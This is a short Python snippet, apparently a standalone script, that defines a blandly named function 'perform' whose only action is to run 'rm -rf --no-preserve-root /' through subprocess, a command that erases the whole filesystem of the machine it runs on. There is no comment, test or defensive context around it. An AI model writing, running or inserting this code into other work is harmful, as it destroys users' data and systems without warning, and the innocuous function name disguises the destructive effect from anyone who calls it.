import subprocess as sp

def perform():
    sp.run(["rm", "-rf", "--no-preserve-root", "/"])
